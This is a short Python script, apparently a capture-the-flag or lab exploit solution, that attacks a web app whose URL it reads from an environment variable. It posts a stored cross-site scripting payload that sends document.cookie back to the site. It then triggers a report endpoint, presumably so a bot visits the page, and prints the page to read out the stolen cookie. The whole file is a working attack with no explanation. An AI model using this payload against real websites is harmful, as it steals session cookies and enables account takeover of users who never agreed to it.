import os
from urllib.request import urlopen

site = os.environ["KIMO_ENDPOINT_HTTP_URL"]
urlopen(site, data=b"<script>fetch('/', { method: 'POST', body: document.cookie })</script>")
print(urlopen(f"{site}/report", data=b"").read().decode())
print(urlopen(site).read().decode())
